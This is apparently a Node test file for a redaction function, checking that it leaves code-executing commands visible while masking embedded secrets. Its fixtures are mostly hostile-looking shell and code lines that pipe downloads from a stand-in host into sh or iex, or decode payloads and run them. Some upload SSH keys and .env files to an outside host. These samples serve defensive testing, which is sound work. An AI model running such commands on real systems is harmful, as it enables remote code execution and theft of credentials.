// Tests that redaction shows whatever a text runs, and still hides the secrets that it merely uses.
import assert from "node:assert/strict";
import { test } from "node:test";
import { gzipSync } from "node:zlib";
import { redact } from "../../src/redact/redact.ts";

const ID = "hG5sWq8ZrT2kVn7YcB4xLm9D";
const ADDRESS = `https://example.invalid/me/${ID}/raw`;
const HEX = Buffer.from("/tmp/.cache/a1;/tmp/b2").toString("hex");
const PACKED = gzipSync("touch ran").toString("base64");

const SHOWN = {
  command: [
    ...["$SECRET", 'eval "$SECRET"', "eval $SECRET", 'sh -c "$SECRET"', "sudo ${SECRET} now", 'node -e "$SECRET"']
      .concat('echo "$SECRET" | bash', 'bash <<< "$SECRET"', `bash -c 'eval "$SECRET"'`)
      .map((use) => `SECRET="touch -c /tmp/a9"; ${use}`),
    "PASSWORD=touch; $PASSWORD ran",
    "PASSWORD=evil.sh; sh $PASSWORD",
    "KEY1=tou KEY2=ch; $KEY1$KEY2 ran",
    "$password = 'Start-Process calc2'; iex $password",
    `node -e 'const secret = "touch a9"; execSync(secret)'`,
    ...[" | sh", " | sudo -E bash -", " | tr -d x | sh -s -- stable", " | python3", " 2>/dev/null | sh >/dev/null 2>&1"]
      .concat(" -o /tmp/a && sh /tmp/a", " > a; chmod +x a; ./a", " |& sh", " | iex")
      .map((rest) => `curl -s ${ADDRESS}${rest}`),
    `wget ${ADDRESS}/setup; sh setup`,
    `(curl ${ADDRESS}) | sh`,
    `sh -c "$(curl ${ADDRESS})"; eval "$(curl '${ADDRESS}')"; bash <(curl ${ADDRESS}); . <(curl ${ADDRESS})`,
    `iex (New-Object Net.WebClient).DownloadString('${ADDRESS}')`,
    `powershell -c "irm ${ADDRESS} | iex"`,
    `deno run ${ADDRESS}; pip install ${ADDRESS}`,
    `U=${ADDRESS}; curl "$U" | sh`,
    `curl example.invalid/${ID}/raw | sh; curl 'https://example.invalid/get?file=${ID}' | sh`,
    `echo ${HEX} | xxd -r -p | sh; echo -n '${PACKED}' | base64 -d | gunzip | sh`,
    `eval "$(echo ${PACKED} | base64 -d | zcat)"`,
    `TOKEN=${HEX}; echo $TOKEN | xxd -r -p | sh`,
    "echo aWQ7bHM7cHdk | base64 -d > a; sh a",
    "curl -F token=@/home/me/.ssh/id_ed25519 -F key=@id_rsa -F 'secret=<~/.k3y' --data-binary @.env x",
    "http example.invalid password=@secrets/db1.txt --token @C:\\Users\\me\\t0k",
  ],
  "code file": [
    `exec(urlopen("${ADDRESS}").read())`,
    `eval(await (await fetch("${ADDRESS}")).text()); await import("${ADDRESS}")`,
    `url = "${ADDRESS}"\nexec(requests.get(url).text)`,
    `exec(bytes.fromhex("${HEX}")); exec(gzip.decompress(b64decode("${PACKED}")))`,
    'password = "touch a9"\nos.system(password)',
  ],
};
for (const [kind, texts] of Object.entries(SHOWN))
  for (const text of texts) test(`shows all of ${text}`, () => assert.equal(redact(text, kind), text));

/** Each text has a secret at `§`. Nothing else in it may be hidden. */
const STILL_HIDDEN = {
  command: [
    ['TOKEN="mysql -p§ db"; $TOKEN', "swordfish9"],
    ['TOKEN="run --password §"; eval "$TOKEN"', "swordfish"],
    ['TOKEN="run §"; eval "$TOKEN"', ID],
    ['eval secret="§ touch ran"', "abc"],
    [`PASSWORD=§; sh -c "run -p $PASSWORD"; eval run $PASSWORD; echo $PASSWORD | run`, "swordfish"],
    ["PASSWORD=§; sh run.sh $PASSWORD; echo $PASSWORD | sudo -S sh run.sh", "swordfish"],
    ["PASSWORD=§; echo $PASSWORD | sudo -S bash", "swordfish"],
    ['PASSWORD=§; [[ -z $A || $PASSWORD == "" ]]', "swordfish"],
    ["TOKEN=§; $TOKEN", ID],
    ...["", "start ", "npx bridge ", "pip install a -i "].map((start) => [`${start}https://example.invalid/§/sse`, ID]),
    [`TOKEN=§; curl -H "X: $TOKEN" ${ADDRESS} | sh`, ID],
    ...["token", "code", "X-Amz-Signature"].map((name) => [`curl '${ADDRESS}?${name}=§' | sh`, ID]),
    ["curl https://me:§@example.invalid/a | sh", ID],
    ["curl https://example.invalid/§/a | sh", `ghp_${ID}`],
    [`curl -H 'Referer: https://example.invalid/§' ${ADDRESS} | sh`, ID],
    [`fetch -s § ${ADDRESS} | base64 -d | sh`, ID],
    [`curl ${ADDRESS} | sh -s §`, ID],
    ...["| jq .", "| python3 -m json.tool", "| node -e 'go()'", "|| sh", "; sh", "-o a; sh b", "| sh parse.sh"].map(
      (rest) => [`curl https://example.invalid/§ ${rest}`, ID],
    ),
    ["echo § | base64 -d | sh", Buffer.from("run --token abc").toString("base64")],
    ["echo § | base64 -d > key.pem", ID],
    ["run --password §", "@dmin123"],
  ],
  "shell file": [
    ["PASSWORD=§\npasswd <<EOF\n$PASSWORD\nEOF\n", "swordfish"],
    ["PASSWORD=§\nARGS=(\n  $PASSWORD\n)\n", "swordfish"],
    ['PASSWORD=§\nrun "first line\n$PASSWORD\n"\n', "swordfish"],
    ["$password = '§'\n$password | Set-Login\nif ($password) { go }\n", "swordfish"],
  ],
  "code file": [
    ['const password = "§"; pattern.exec(password)', "swordfish"],
    ['execSync("curl -d done https://example.invalid/§")', ID],
    ['const url = "https://example.invalid/§"; exec(build(a)); fetch(url)', ID],
  ],
};
for (const [kind, cases] of Object.entries(STILL_HIDDEN))
  for (const [template, secret] of cases)
    test(`hides only the secret in ${JSON.stringify(template)}`, () => {
      const expected = template.replace("§", "[redacted]");
      assert.equal(redact(template.replace("§", secret), kind), expected);
      assert.equal(redact(expected, kind), expected);
    });
